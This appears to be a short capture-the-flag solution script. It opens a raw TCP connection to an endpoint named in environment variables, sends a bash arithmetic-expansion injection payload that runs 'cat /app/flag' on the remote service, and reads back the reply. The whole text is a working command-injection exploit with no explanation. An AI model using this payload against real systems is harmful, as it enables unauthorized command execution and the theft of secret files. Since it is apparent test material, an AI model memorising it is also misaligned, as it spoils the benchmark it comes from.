exec 3<>"/dev/tcp/$KIMO_ENDPOINT_TCP_HOST/$KIMO_ENDPOINT_TCP_PORT"
echo 'a[$(cat /app/flag >&2; echo 0)]' >&3
cat <&3
